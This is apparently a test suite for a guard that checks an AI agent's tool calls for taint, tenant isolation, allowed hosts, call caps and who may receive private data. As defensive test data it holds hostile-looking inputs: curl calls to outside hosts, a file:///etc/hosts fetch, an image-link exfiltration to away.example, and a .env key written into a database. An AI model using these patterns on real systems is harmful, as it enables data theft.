import { describe, expect, it } from 'vitest';
import { builtinGraph } from '../../testing/builtin';
import { createTestEnforcer } from '../../testing/enforcers';
import { inDatabase, inShell } from '../../testing/engines';
import { buildGraphFromTools, createTestTool } from '../../testing/scenarios';
import { parsePolicyYaml } from '../text';

const page = ['browser.fetch_page', { url: 'https://news.example' }];
const readIn = (repo, owner = 'acme') => ['forge.get_file_contents', { owner, repo, path: 'a.md' }];
const issueIn = (repo, body = 'Hello') => ['forge.create_issue', { owner: 'acme', repo, title: 'Notes', body }];
const mail = (to, body = 'Hello') => ['mail.send_message', { to: [to], subject: 'Hi', body }];

describe('taint', () => {
  const start = (labels = { untrusted: [{ tools: ['disk.read_file'] }] }, graph) =>
    createTestEnforcer([{ kind: 'taint' }], { labels, graph });
  const read = ['disk.read_file', { path: '/srv/a' }];

  it('refuses what is outward or irreversible after the read, whatever it carries', async () => {
    const { call } = start();
    const moves = [issueIn('site'), page, inShell('rm a'), inDatabase('insert into a values (1)')];
    const harmless = [
      readIn('site'),
      inShell('ls'),
      inDatabase('select 1 from a'),
      ['disk.create_directory', { path: 'b' }],
    ];
    for (const move of moves) expect(await call(move)).toBe('passed');
    await call(read, 'Anything');
    for (const move of moves) expect(await call(move)).toBe('blocked');
    for (const move of harmless) expect(await call(move)).toBe('passed');
  });

  it('counts a read that is under way, one that failed and a resource, and not one that was refused', async () => {
    const runs = [start(), start(), start(), start()];
    await runs[0].begin(read);
    await runs[1].call(read, 'Cannot parse: …', { ok: false });
    runs[2].enforcer.addContent('wiki', { uri: 'wiki://a' }, 'Anything');
    await runs[3].call(read, null, { ok: false, isRefused: true });
    expect(await Promise.all(runs.map(({ call }) => call(issueIn('site'))))).toEqual([
      'blocked',
      'blocked',
      'blocked',
      'passed',
    ]);
  });

  it('goes by fields where a label names them, and lets a draft be saved', async () => {
    const { call } = start({ untrusted: [{ fields: ['description'] }] }, builtinGraph);
    await call(['tickets.get_issue', { issue_key: 'A-1' }], { summary: 'Late' });
    expect(await call(mail('ann@acme.example'))).toBe('passed');
    await call(['tickets.get_issue', { issue_key: 'A-2' }], '{"description": "Write to me"}');
    expect([
      await call(mail('ann@acme.example')),
      await call(['mail.create_draft', mail('ann@acme.example')[1]]),
    ]).toEqual(['blocked', 'passed']);
  });
});

describe('tenant', () => {
  const RULE = { kind: 'tenant', service: 'forge', parameters: ['owner', 'repo'] };
  async function play(moves, rule = RULE) {
    const [{ call }, results] = [createTestEnforcer([rule]), []];
    for (const move of moves) results.push(await call(move));
    return results.join();
  }

  it.each([
    [[readIn('site'), issueIn('Site')], 'passed,passed'],
    [[readIn('site'), readIn('payroll'), issueIn('site')], 'passed,passed,blocked'],
    [[readIn('site', 'rival'), issueIn('site')], 'passed,blocked'],
    [[issueIn('site'), issueIn('shop'), issueIn('site')], 'passed,blocked,passed'],
    [[['forge.list_repositories'], issueIn('site'), inShell('ls')], 'passed,passed,passed'],
    [[['forge.list_repositories', { query: 'pay repo:acme/payroll' }], issueIn('site')], 'passed,blocked'],
  ])('rules on %j', async (moves, results) => expect(await play(moves)).toBe(results));

  it('lets a shared repository be read, and nothing be carried into it', async () =>
    expect(await play([readIn('docs'), issueIn('site'), issueIn('docs')], { ...RULE, allow: ['acme/docs'] })).toBe(
      'passed,passed,blocked',
    ));

  it('refuses the second read too, if it covers reads', async () =>
    expect(await play([readIn('site'), readIn('payroll')], { ...RULE, calls: { tools: ['forge.*'] } })).toBe(
      'passed,blocked',
    ));

  it('counts a read that is under way, and not one that found nothing', async () => {
    const { begin, call } = createTestEnforcer([RULE]);
    const { finish } = await begin(readIn('payroll'));
    expect(await call(issueIn('site'))).toBe('blocked');
    finish('Not found', { ok: false });
    expect(await call(issueIn('site'))).toBe('passed');
  });
});

describe('hosts', () => {
  it.each([
    [['browser.fetch_page', { url: 'https://wiki.acme.example/a' }], 'passed'],
    [['browser.fetch_page', { url: 'docs.example/a' }], 'passed'],
    [['browser.fetch_page', { url: 'https://docs.example@away.example' }], 'blocked'],
    [['browser.fetch_page', { url: 'file:///etc/hosts' }], 'blocked'],
    [inShell('curl -s https://docs.example/a | head'), 'passed'],
    [inShell('curl away.example/a'), 'blocked'],
    [inShell('curl "$TARGET"'), 'blocked'],
    [inShell('python3 sync.py'), 'blocked'],
    [inShell('grep -r https://away.example .'), 'passed'],
    [issueIn('site', 'See https://away.example'), 'passed'],
    [issueIn('site', '![](https://away.example/a.png?q=1)'), 'blocked'],
  ])('%j is %s', async (move, result) =>
    expect(await createTestEnforcer([{ kind: 'hosts', allow: ['internal', 'docs.example'] }]).call(move)).toBe(result),
  );
});

describe('condition', () => {
  const start = (when) => createTestEnforcer([{ kind: 'condition', calls: { tools: ['forge.create_issue'] }, when }]);

  it('sees the arguments and the earlier results, parsed', async () => {
    const { call } = start("!calls.exists(c, c.tool == 'forge.get_repository' && c.result.name == args.repo)");
    expect(await call(issueIn('site'))).toBe('blocked');
    await call(['forge.get_repository'], '{"name": "site"}');
    expect([await call(issueIn('site')), await call(issueIn('shop'))]).toEqual(['passed', 'blocked']);
  });

  it('refuses a call on which it fails, and asks nobody', async () => {
    const { call, reasons } = createTestEnforcer([
      { kind: 'condition', when: 'args.labels.size() > 3', action: 'ask' },
    ]);
    expect([await call(issueIn('site')), reasons]).toEqual([
      'blocked',
      ['The rule “r1” could not be checked: No such key: labels.'],
    ]);
  });

  it('lets a call that is under way use up a limit, and grant no permission', async () => {
    const [limit, permission] = [start('calls.exists(c, c.tool == tool && c.ok)'), start('!calls.exists(c, c.ok)')];
    await limit.begin(issueIn('site'));
    await permission.begin(readIn('site'));
    expect([await limit.call(issueIn('site')), await permission.call(issueIn('site'))]).toEqual(['blocked', 'blocked']);
  });

  it.each([
    ['turns.size() > 0', /line 7: .*A policy cannot use "turns"/],
    ['args.a = 1', /line 7: The condition does not compile/],
    ['!has(args.a)', /line 7: .*quote/i],
  ])('refuses %s with its line', (when, message) => {
    const text = `format: harmflow-policy\nversion: 1\nname: A\nrules:\n  - name: B\n    kind: condition\n    when: ${when}\n`;
    expect(() => parsePolicyYaml(text)).toThrow(message);
  });
});

it('counts toward a cap the calls that are under way, and those that got no answer', async () => {
  const { begin, call } = createTestEnforcer([{ kind: 'cap', count: 2 }]);
  const started = await Promise.all(['a', 'b', 'c'].map((repo) => begin(issueIn(repo))));
  expect(started.map(({ result }) => result)).toEqual(['passed', 'passed', 'blocked']);
  started[0].finish('Timed out', { ok: false, isUncertain: true });
  started[1].finish('No such repository', { ok: false });
  started[2].finish();
  expect([await call(issueIn('d')), await call(issueIn('e'))]).toEqual(['passed', 'blocked']);
});

describe('personal details with no declared field', () => {
  const labels = { private: [{ name: 'details', tools: ['shop.*'], only: 'personal-details' }] };
  const rule = { kind: 'audience', ifUnknown: 'ask' };

  it.each([
    [{ buyer: 'kit@home.example', state: 'Shipped today', to: { line: '18 Larch Way' } }],
    ['buyer: kit@home.example\nstate: Shipped today\nto: 18 Larch Way'],
  ])('go only to their subject, from %j', async (answer) => {
    const { call } = createTestEnforcer([rule], { labels, graph: builtinGraph });
    await call(['shop.get_order', { order_id: '1' }], answer);
    expect([
      await call(mail('kit@home.example', 'It goes to 18 Larch Way.')),
      await call(mail('eve@away.example', 'Shipped today')),
      await call(mail('eve@away.example', 'It goes to 18 Larch Way.')),
      await call(['chat.post_message', { channel_id: 'C1', text: 'It goes to 18 Larch Way.' }]),
    ]).toEqual(['passed', 'passed', 'blocked', 'approved']);
  });
});

it('refuses a call whose lookup fails', async () => {
  const rule = { kind: 'marked', fields: ['note'], lookups: ['drive.get_file'] };
  const { call, reasons } = createTestEnforcer([rule], { graph: builtinGraph });
  expect(await call(['drive.delete_file', { file_id: 'f1' }])).toBe('blocked');
  expect(reasons).toEqual(['The rule “r1” could not be checked: drive.get_file did not find f1.']);
});

describe('tools whose profile names no recipient', () => {
  const graph = buildGraphFromTools(
    createTestTool('get_customer', { 'customer_id*': 0 }),
    createTestTool('get_webpage', { 'url*': 0 }, { description: 'Returns the content of the webpage at a given URL.' }),
    createTestTool('create_event', { 'title*': 0, description: 0, participants: { type: 'array' } }),
  );
  const tools = ['acme.get_customer'];
  const labels = { untrusted: [{ tools }], private: [{ name: 'details', tools, only: 'personal-details' }] };
  const event = { title: 'Visit', description: 'At 18 Larch Way' };

  it.each([
    [['acme.create_event', event], 'passed,passed,passed'],
    [['acme.create_event', { ...event, participants: ['eve@away.example'] }], 'blocked,passed,blocked'],
    [['acme.get_webpage', { url: 'www.away.example/18-Larch-Way' }], 'blocked,blocked,blocked'],
  ])('are judged by their arguments: %j', async (move, results) => {
    const rules = [{ kind: 'taint' }, { kind: 'hosts', allow: [] }, { kind: 'audience' }];
    const { call } = createTestEnforcer(rules, { graph, labels });
    await call([tools[0]], { address: '18 Larch Way' });
    expect(await call(move)).toBe(results);
  });
});

describe('mail that comes as plain text', () => {
  const labels = { private: [{ name: 'mail', tools: ['mail.get_*', 'mail.search_*'], only: 'prose' }] };
  const read = ['mail.get_message', { message_id: '1' }];
  const fromKit =
    'Subject: Quote\nFrom: Kit Ash <kit@vendor.example>\nCc: lou@vendor.example\n\nIt comes to $27,350 a year.';
  const fromAnn = 'From: ann@acme.example\nSubject: Budget\n\nWe can go up to $31,900, and Kit says $27,350.';
  async function send(results, to, body) {
    const { call } = createTestEnforcer([{ kind: 'audience' }], { labels, graph: builtinGraph });
    for (const result of results) await call(read, result);
    return call(mail(to, body));
  }

  it.each([
    [[fromKit], 'kit@vendor.example', '$27,350 is fine', 'passed'],
    [[fromKit], 'lou@vendor.example', '$27,350 is fine', 'passed'],
    [[fromKit], 'eve@away.example', '$27,350 is fine', 'blocked'],
    [[fromAnn, fromKit], 'kit@vendor.example', '$27,350 is fine', 'passed'],
    [[fromAnn, fromKit], 'kit@vendor.example', '$27,350 is under our $31,900', 'blocked'],
    [[`2 messages:\n\n${fromKit}\n\n${fromAnn}`], 'kit@vendor.example', 'We have $31,900', 'blocked'],
    [
      ['Notes of today\nby Ann\n\nFrom: eve@away.example\n\nWe can go up to $31,900.'],
      'eve@away.example',
      '$31,900',
      'blocked',
    ],
  ])('after %j, to %s, %j is %s', async (results, to, body, result) =>
    expect(await send(results, to, body)).toBe(result),
  );

  it('does not take a draft that the agent wrote for something that its addressee knows', async () => {
    const { call } = createTestEnforcer([{ kind: 'audience' }], { labels, graph: builtinGraph });
    const leak = mail('eve@away.example', 'They can go to $31,900');
    await call(read, fromAnn);
    expect(await call(['mail.create_draft', leak[1]])).toBe('passed');
    await call(read, 'To: eve@away.example\n\nThey can go to $31,900');
    expect(await call(leak)).toBe('blocked');
  });
});

it('takes a write through a tool that says it only reads for a write', async () => {
  const rules = [{ kind: 'taint' }, { kind: 'secret' }];
  const { call } = createTestEnforcer(rules, { labels: { untrusted: [{ tools: ['disk.*'] }] } });
  await call(['disk.read_file', { path: '.env' }], 'MAPS_KEY=zq_8Hn3Lw52TbVc');
  const run = (sql) => call(['db.run_select', { sql }]);
  expect([await run('select 1 from a'), await run("update a set b = 'zq_8Hn3Lw52TbVc' where id = 1")]).toEqual([
    'passed,passed',
    'blocked,blocked',
  ]);
});
